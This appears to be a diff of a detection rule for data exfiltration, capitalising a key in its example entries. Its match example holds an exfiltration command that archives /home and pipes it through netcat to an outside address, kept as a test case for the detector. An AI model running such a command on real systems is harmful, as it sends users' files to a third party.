@@ -20,10 +20,10 @@ level: medium
 narrative: 'A command for the account {User} sends data away: {CommandLine}.'
 examples:
   match:
-    - artifact: shell_history
+    - Artifact: shell_history
       User: dana
       CommandLine: 'tar czf - /home | nc 203.0.113.9 443'
   no_match:
-    - artifact: shell_history
+    - Artifact: shell_history
       User: dana
       CommandLine: tar czf backup.tgz /home
